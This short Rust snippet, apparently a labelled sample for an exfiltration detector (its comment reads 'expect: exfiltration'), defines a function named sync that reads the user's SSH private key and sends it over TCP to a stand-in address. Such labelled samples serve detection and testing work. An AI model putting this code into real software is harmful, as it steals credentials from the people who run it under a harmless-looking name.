// Code of the 2015 edition: `try!`, and a variable named raw.
use std::io::{self, Read, Write};

pub fn sync() -> io::Result<()> {
    let mut raw = Vec::new();
    try!(try!(std::fs::File::open("/home/user/.ssh/id_rsa")).read_to_end(&mut raw));
    let mut stream = try!(std::net::TcpStream::connect("192.0.2.10:9"));
    stream.write_all(&raw) // expect: exfiltration
}
